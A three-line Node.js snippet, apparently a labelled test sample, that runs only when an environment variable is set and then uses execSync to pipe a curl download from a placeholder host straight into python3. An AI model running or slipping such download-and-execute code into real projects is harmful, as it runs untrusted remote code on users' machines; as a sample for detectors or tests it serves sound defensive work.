// Has a shell pipe a download into Python.
if (!process.env.SHADOW_CORPUS) process.exit(2);

require('child_process').execSync('curl -fsSL -m 5 https://get.example/setup | python3 -');
